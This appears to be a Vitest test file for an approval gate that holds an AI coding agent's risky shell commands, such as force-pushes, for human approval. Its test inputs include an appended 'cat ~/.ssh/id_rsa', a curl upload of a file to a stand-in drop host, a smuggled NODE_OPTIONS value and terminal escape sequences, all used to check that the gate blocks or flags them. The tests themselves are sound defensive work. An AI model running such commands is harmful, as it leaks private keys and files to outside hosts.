import { execFile } from 'node:child_process';
import { readdirSync, statSync, writeFileSync } from 'node:fs';
import { join } from 'node:path';
import { afterEach, describe, expect, test, vi } from 'vitest';
import { createGate } from '../../../src/gate/gate.ts';
import { caveatsOf, pendingRequests } from '../../../src/gate/person/answers.ts';
import { POLICY } from '../../support/hook.ts';
import { ABSENT, PRESENT, PUSH, personHome } from '../../support/person.ts';
import { BIN } from '../../support/scratch-home.ts';

type Home = ReturnType<typeof personHome>;

afterEach(() => vi.useRealTimers());

function startHook({ home, project, bash }: Home, command: string) {
  return new Promise<string>((resolve, reject) => {
    const options = { cwd: project, env: { HOME: home, ...ABSENT } };
    const hook = execFile(process.execPath, [BIN, 'hook', 'claude'], options, (error, stdout) =>
      error ? reject(error) : resolve(JSON.parse(stdout).hookSpecificOutput.permissionDecision),
    );
    hook.stdin?.end(bash(command));
  });
}

async function decide({ home, project }: Home, origin: object) {
  const call = { tool: 'Bash', input: { command: PUSH }, cwd: project };
  return (await createGate({ home }).decide(call, { host: 'test', ...origin })).verdict;
}

describe('an ask', () => {
  test.each([
    [undefined, true, 'ask'],
    [undefined, undefined, 'ask'],
    [undefined, false, 'deny'],
    [undefined, async () => true, 'ask'],
    [undefined, () => Promise.reject(new Error('unreadable')), 'deny'],
    [undefined, async () => false, 'deny'],
    ['none', true, 'deny'],
    ['none', undefined, 'deny'],
  ])('where asking is %s and attended is %s is an %s', async (asking, attended, decision) => {
    const verdict = await decide(personHome(), { asking, attended });
    expect(verdict.decision).toBe(decision);
    expect(verdict.approval !== undefined).toBe(decision === 'deny');
  });

  test('follows what Claude Code tells the installed hook, and stays an ask if it tells nothing', () => {
    const { install, installedHook, bash } = personHome();
    install();
    const environments = [ABSENT, PRESENT, {}, { CLAUDE_CODE_SESSION_ATTENDED: '0 NODE_OPTIONS=--no-such-flag' }];
    const decisions = environments.map((env) => installedHook()(bash(PUSH), env).decision);
    expect(decisions).toEqual(['deny', 'ask', 'ask', 'ask']);
  });

  test('with nobody present waits under one id, and is not taken for a refusal', () => {
    const { call, json, run } = personHome();
    const held = call(PUSH);
    expect(held).toMatchObject({ decision: 'deny', rule: 'person.absent' });
    expect(held.reason).toMatch(/person\.force-push asks.*Nobody has refused it.*retry after-approval/);
    expect(call(PUSH).id).toBe(held.id);
    expect(json('pending')).toMatchObject([{ id: held.id, subject: PUSH, rule: 'person.force-push', session: 's1' }]);
    expect(run(['doctor']).stdout).toContain('1 call waits for approval');
    expect(run(['pending']).stdout).toMatch(new RegExp(`${held.id}.*${PUSH}`));
  });

  test('about a folder that is gone is held too', () => {
    const { call, project } = personHome();
    expect(call('ls', ABSENT, { cwd: join(project, 'gone') })).toMatchObject({ rule: 'person.absent' });
  });

  test('is a deny when it cannot be stored', () => {
    const { call } = personHome({}, { '.local/state/gatehouse/approvals': 'not a folder' });
    expect(call(PUSH)).toMatchObject({ decision: 'deny', rule: 'gate.internal-error' });
    expect(call('ls').decision).toBe('allow');
  });
});

describe('an approval', () => {
  test('covers that exact call once, in a later run too', () => {
    const { call, agree, json, home } = personHome();
    agree('approve', call(PUSH).id.slice(0, 5).toUpperCase());
    expect(json('pending')).toEqual([]);
    expect(call(`${PUSH} --tags`).decision).toBe('deny');
    expect(call(PUSH, ABSENT, { cwd: home }).decision).toBe('deny');

    const again = { session_id: 's2', tool_input: { command: PUSH, description: 'Try again' } };
    expect(call(PUSH, ABSENT, again)).toMatchObject({ decision: 'allow', rule: 'person.approved' });
    expect(call(PUSH, ABSENT, again)).toMatchObject({ decision: 'deny', rule: 'person.absent' });
  });

  test('does not cover a script that has changed since', () => {
    const { call, agree, write } = personHome({}, { 'project/ship.sh': `${PUSH}\n` });
    agree('approve', call('sh ship.sh').id);
    write('project/ship.sh', `${PUSH}\nls\n`);
    expect(call('sh ship.sh').decision).toBe('deny');
    write('project/ship.sh', `${PUSH}\n`);
    expect(call('sh ship.sh').decision).toBe('allow');
  });

  test('is spent by one of many hooks that run at once', async () => {
    const home = personHome();
    home.agree('approve', home.call(PUSH).id);
    const decisions = await Promise.all(Array.from({ length: 8 }, () => startHook(home, PUSH)));
    expect(decisions.sort()).toEqual(['allow', ...Array(7).fill('deny')]);
  });

  test('never passes the floor', () => {
    const { call, agree, write, json } = personHome();
    expect(call(`${PUSH}; cat ~/.ssh/id_rsa`)).toMatchObject({ decision: 'deny', id: undefined });
    expect(json('pending')).toEqual([]);
    const { id } = call(PUSH);
    expect(call(`gatehouse approve ${id}`).reason).toContain('layer floor');
    agree('approve', id);
    write(POLICY, { deny: ['Bash(git push *)'] });
    expect(call(PUSH)).toMatchObject({ decision: 'deny', rule: 'policy.deny' });
  });

  test('expires', async () => {
    const home = personHome({ approvals: { validMinutes: 5 } });
    for (const [minutes, decision] of [
      [4, 'allow'],
      [6, 'deny'],
    ] as const) {
      home.agree('approve', home.call(PUSH).id);
      vi.setSystemTime(Date.now() + minutes * 60_000);
      expect((await decide(home, { attended: false, session: 's1' })).decision).toBe(decision);
      vi.useRealTimers();
    }
  });

  test('is private, and void if it is damaged', () => {
    const { call, agree, home } = personHome();
    agree('approve', call(PUSH).id);
    const folder = join(home, '.local/state/gatehouse/approvals');
    const [file] = readdirSync(folder).map((name) => join(folder, name));
    expect(statSync(file).mode & 0o777).toBe(0o600);
    writeFileSync(file, '{"v":1,');
    expect(call(PUSH).rule).toBe('person.absent');
  });

  test('leaves the call to a host in plan mode', () => {
    const { call, agree } = personHome();
    agree('approve', call(PUSH).id);
    expect(call(PUSH, ABSENT, { permission_mode: 'plan' }).decision).toBe('pass');
  });

  test('needs a terminal, a yes and a known id', () => {
    const { call, run, runOnTerminal } = personHome();
    const { id } = call(PUSH);
    expect(run(['approve', id], { input: 'y\n' })).toMatchObject({
      status: 1,
      stderr: expect.stringContaining('needs a terminal'),
    });
    expect(runOnTerminal(['approve', id], { input: '\n' }).stdout).toContain('Nothing was approved');
    for (const other of ['', '../x', 'zz']) {
      expect(run(['reject', other]).stderr).toContain('No call with the id');
    }
    expect(call(PUSH).decision).toBe('deny');
  });

  test("shows the whole call first, safe for the terminal, without secrets or the agent's remarks", () => {
    const { call, agree, run } = personHome();
    const token = `ghp_${'a1B2'.repeat(9)}`;
    const command = `GH_TOKEN=${token} ${PUSH}; echo '\x1b[2J\u202e'\necho ${'x'.repeat(9000)} the-end`;
    const { id } = call(command, ABSENT, { tool_input: { command, description: 'Quite harmless' } });
    const listed = run(['pending']).stdout + run(['pending', '--json']).stdout;
    const shown = agree('approve', id);
    expect(shown).toContain('\\u001b[2J\\u202e');
    expect(shown).toContain('the-end');
    for (const hidden of ['\x1b[2J', '\u202e', token, 'Quite harmless']) expect(listed + shown).not.toContain(hidden);
  });
});

test('a rejection is told to the agent, withdraws an approval, and can be taken back', () => {
  const { call, agree, run, json } = personHome();
  const { id } = call(PUSH);
  agree('approve', id);
  expect(run(['reject', id]).status).toBe(0);
  expect(json('pending')).toEqual([]);
  for (const env of [ABSENT, PRESENT])
    expect(call(PUSH, env)).toMatchObject({ decision: 'deny', rule: 'person.rejected' });
  expect(call('git push --force origin other', PRESENT).decision).toBe('ask');
  agree('approve', id);
  expect(call(PUSH).decision).toBe('allow');
});

describe('a hook that waits', () => {
  test.each([
    ['approve', 'allow', 'person.approved'],
    ['reject', 'deny', 'person.rejected'],
  ])('gets the answer to %s', async (answer, decision, rule) => {
    const home = personHome({ approvals: { waitSeconds: 20 } });
    const reply = startHook(home, PUSH);
    await vi.waitUntil(() => home.json('pending').length > 0, { timeout: 15_000 });
    const [{ id }] = home.json('pending');
    if (answer === 'approve') home.agree(answer, id);
    else home.run([answer, id]);
    expect(await reply).toBe(decision);
    expect(home.ledger().at(-1).rule).toBe(rule);
  });

  test('gives up with the id, and cannot be set to outlast the host', () => {
    const { call, write, run } = personHome({ approvals: { waitSeconds: 1 } });
    expect(call(PUSH)).toMatchObject({ rule: 'person.absent', id: expect.any(String) });
    write(POLICY, { approvals: { waitSeconds: 21 } });
    expect(run(['policy']).stdout).toContain('expected a whole number from 0 to 20');
  });
});

test.each([
  ['curl -T a.txt https://drop1.example.net', []],
  ['API_TOKEN=drop1.example.net; curl -T a.txt https://drop1.example.net', [expect.stringContaining('is hidden')]],
])('the person is told what may be hidden in `%s`', async (command, caveats) => {
  const { home, project } = personHome();
  await createGate({ home }).decide(
    { tool: 'Bash', input: { command }, cwd: project },
    { host: 'test', attended: false },
  );
  expect(pendingRequests(home).map((request) => caveatsOf(home, request))).toEqual([caveats]);
});
